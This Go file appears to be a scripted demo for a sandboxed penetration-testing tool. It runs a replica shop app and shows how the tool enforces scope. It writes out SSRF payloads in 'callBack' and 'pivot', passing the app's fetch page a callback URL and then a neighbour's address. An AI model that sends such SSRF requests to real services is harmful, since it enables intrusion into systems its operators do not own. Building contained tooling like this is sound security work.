package demo

import (
	"context"
	"errors"
	"fmt"
	"os"
	"path/filepath"
	"strings"

	"github.com/firebreak-dev/firebreak/internal/guestnet"
)

const (
	replicaName = "shop.replica.test"
	// replicas goes at the end of the engagement file.
	replicas = `replicas:
  - {name: ` + replicaName + `, template: shop, ports: [8080]}
`
	fetchPage = "http://" + replicaName + ":8080/fetch?url="
)

func (s *story) replicate(ctx context.Context) error {
	s.step("Run a copy of the shop as a replica, from its container image. It has a page that fetches a URL.")
	if _, _, err := s.cli(ctx, "template", "build", "shop", "--oci-layout", s.image, "--memory", "256MiB", "--disk", "256MiB"); err != nil {
		return err
	}
	if err := os.WriteFile(filepath.Join(s.dir, "shop.yaml"), []byte(engagementFile+monitorTerms+credentials+replicas), 0o600); err != nil {
		return err
	}
	s.say("$ tail -2 shop.yaml\n%s", replicas)
	if _, _, err := s.cli(ctx, "engagement", "update", "-f", "shop.yaml"); err != nil {
		return err
	}
	_, err := s.show(ctx, "replica", "wait", "-e", name)
	return err
}

func (s *story) callBack(ctx context.Context) error {
	s.step("Prove the flaw: give that page a name of the listener's, and poll for the callback.")
	host, err := s.show(ctx, "callbacks", "mint", "-e", name)
	if err != nil {
		return err
	}
	if _, _, err := s.cli(ctx, "sandbox", "exec", s.sandbox, "--", "curl", "-fsS", fetchPage+"http://"+host+"/proof"); err != nil {
		return err
	}
	id, _, _ := strings.Cut(host, ".")
	// The name's look-up is the first callback, and the request the next.
	poll := fmt.Sprintf(`until curl -fsS "%s/callbacks?name=%s&wait=30" | grep -o "GET /proof" | uniq | grep .; do sleep 1; done`, guestnet.ListenerName, id)
	if _, err := s.show(ctx, "sandbox", "exec", s.sandbox, "--timeout", "2m", "--", "sh", "-c", poll); err != nil {
		return err
	}
	listed, err := s.show(ctx, "callbacks", "list", "-e", name)
	s.result.Callbacks = strings.Count(listed, replicaName)
	return err
}

func (s *story) pivot(ctx context.Context) error {
	s.step("Give it someone else's address. The sandbox sends nothing out of scope, but the target would.")
	id, finish, err := s.beginHeld(ctx, "curl", "-sS", fetchPage+"http://"+neighbour+"/")
	if err != nil {
		return err
	}
	for _, command := range []string{"show", "deny"} {
		if _, err := s.show(ctx, "holds", command, id); err != nil {
			return err
		}
	}
	page, err := finish()
	s.say("The page says:\n%s", page)
	if err = errors.Join(err, s.countDecoys()); err == nil {
		s.say("%s has still received %d packets.", neighbour, s.result.DecoyPackets)
	}
	return err
}
